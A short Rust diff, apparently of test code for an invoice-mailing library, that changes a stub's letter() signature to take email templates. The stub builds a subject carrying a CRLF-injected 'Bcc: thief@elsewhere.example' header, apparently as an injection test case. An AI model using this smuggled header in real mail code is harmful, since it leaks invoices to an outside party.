@@ -1,5 +1,6 @@
 use billing::{
     BillingProblem,
+    business::EmailTemplates,
     invoices::{Invoice, Letter, MailState, Stationery},
 };
 use desk::{alerts::News, backups::UnreadableSecrets};
@@ -13,7 +14,12 @@ const FIRST: &str = "INV-2026-00001";
 pub struct Blank;
 
 impl Stationery for Blank {
-    fn letter(&self, invoice: &Invoice, _: Option<Vec<u8>>) -> Result<Letter, String> {
+    fn letter(
+        &self,
+        invoice: &Invoice,
+        _: Option<Vec<u8>>,
+        _: &EmailTemplates,
+    ) -> Result<Letter, String> {
         let subject = format!("{}\r\nBcc: thief@elsewhere.example", invoice.heading.number);
         Ok(Letter {
             subject,
